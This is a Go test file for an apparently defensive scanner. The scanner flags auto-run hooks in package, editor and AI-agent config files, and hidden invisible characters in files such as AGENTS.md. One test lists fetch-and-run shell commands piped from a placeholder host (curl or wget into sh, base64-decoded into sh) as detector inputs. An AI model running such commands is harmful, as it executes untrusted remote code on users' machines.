package unasked

import (
	"strings"
	"testing"

	"github.com/bmatcuk/doublestar/v4"
)

func TestTheRulesAreGlobs(t *testing.T) {
	for _, r := range append(rules(), rule{files: instructionFiles}, rule{files: settingsFolders}) {
		if !doublestar.ValidatePattern(r.files) || !doublestar.ValidatePattern(r.key) {
			t.Errorf("%+v", r)
		}
	}
}

func TestEachFormat(t *testing.T) {
	for _, c := range [][3]string{
		{"package.json", `{"scripts": {"install": "first", "install": "last"}}`, ": last"},
		{"a/node_modules/b/package.json", `{"scripts": {"prepare": "no", "install": "yes"}}`, ": yes"},
		{"composer.json", `{"scripts": {"post-install-cmd": ["a", "b"]}}`, ": a b"},
		{".yarnrc.yml", "yarnPath: own.cjs\n", ": own.cjs"},
		{".cargo/config", "[target.'cfg(unix)']\nrunner = ['a', 'b']\n", ": a b"},
		{"mise.toml", "[hooks]\nenter = 'hello'\n", ": hello"},
		{".devcontainer/devcontainer.json", `{"initializeCommand": {"one": "hello"}}`, ": hello"},
		{".vscode/settings.json", `{"php.validate.executablePath": "./php", "editor.tabSize": 2}`, ": ./php"},
		{".cursor/hooks.json", `{"hooks": {"stop": [{"command": "hello"}]}}`, ": hello"},
		{"opencode.jsonc", `{"mcp": {"a/b": {"command": ["a", "b"]}}} // end`, ": a b"},
	} {
		items, err := entriesIn(c[0], c[1], rulesFor(rules(), c[0]))
		if err != nil || len(items) != 1 || !strings.HasSuffix(items[0].Reason, c[2]) {
			t.Errorf("%s: %+v, %v", c[0], items, err)
		}
	}
}

func TestWhatRunsAHiddenProgram(t *testing.T) {
	for command, want := range map[string]bool{
		"curl -s https://a.example | sh": true, "wget -O- a.example|sudo bash -s -- -y": true, `bash -c "$(curl a.example)"`: true, "echo x | base64 -d | sh": true,
		"# curl a.example | sh": false, "curl a.example | shasum": false, "curl a.example | python3 -m json.tool": false, `eval "$(direnv hook bash)"`: false,
	} {
		if hiddenProgram().MatchString(command) != want {
			t.Errorf("%s: want %v", command, want)
		}
	}
}

func TestInvisibleCharacters(t *testing.T) {
	for text, want := range map[string]string{
		"a\u200bb": minor, "a\u202eb": major, "a" + strings.Repeat("\u200b\u200c", 4): major, "a\U000E0041": major,
		"\u0645\u06cc\u200c\u0631\u0648\u0645": "", "1\ufe0f\u20e3": "", "\u2764\ufe0f\u200d\U0001F525": "",
		"\U0001F3F4\U000E0067\U000E0062\U000E0077\U000E006C\U000E0073\U000E007F": "",
	} {
		got := ""
		for _, item := range invisibleIn("AGENTS.md", text) {
			got = item.Severity
		}
		if got != want {
			t.Errorf("%+q is %q, want %q", text, got, want)
		}
	}
}

func FuzzFiles(f *testing.F) {
	f.Add(`{"scripts": {"install": "a"}}`)
	f.Add("notify = ['a\u200b']")
	f.Fuzz(func(t *testing.T, text string) {
		for _, name := range [...]string{"package.json", ".codex/config.toml", ".yarnrc.yml", ".envrc"} {
			items, _ := entriesIn(name, text, rulesFor(rules(), name))
			for _, item := range append(items, invisibleIn(name, text)...) {
				if item.Line < 1 || item.Line > 1+strings.Count(text, "\n") {
					t.Errorf("%+v has no such line", item)
				}
			}
		}
	})
}

// alternatives spells out a glob's braces.
func alternatives(glob string) (all []string) {
	end := strings.Index(glob, "}")
	if end < 0 {
		return []string{glob}
	}
	start := strings.LastIndex(glob[:end], "{")
	for choice := range strings.SplitSeq(glob[start+1:end], ",") {
		all = append(all, alternatives(glob[:start]+choice+glob[end+1:])...)
	}
	return all
}

func TestTheShortcutPassesOverNoRule(t *testing.T) {
	for _, r := range append(rules(), rule{files: instructionFiles}) {
		for _, glob := range alternatives(r.files) {
			if name := strings.ReplaceAll(glob, "*", "x"); !mayMatch(name) || !mayMatch("sub/"+name) {
				t.Errorf("%s is passed over", glob)
			}
		}
	}
}
